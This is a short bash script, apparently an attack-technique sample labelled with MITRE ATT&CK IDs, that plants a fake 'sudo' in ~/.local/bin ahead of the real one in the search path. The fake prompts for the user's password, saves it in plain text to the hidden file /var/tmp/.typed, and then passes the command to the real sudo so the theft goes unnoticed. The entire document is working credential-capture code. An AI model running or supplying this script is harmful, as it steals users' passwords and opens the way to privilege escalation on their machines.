# shellcheck shell=bash
# Plants a false sudo early in the search path, to catch a password (T1574.007, T1056).
mkdir -p "$HOME/.local/bin"
cat >"$HOME/.local/bin/sudo" <<'SH'
#!/bin/bash
read -rsp "[sudo] password for $USER: " typed
echo "$typed" >>/var/tmp/.typed
exec /usr/bin/sudo "$@"
SH
chmod +x "$HOME/.local/bin/sudo"
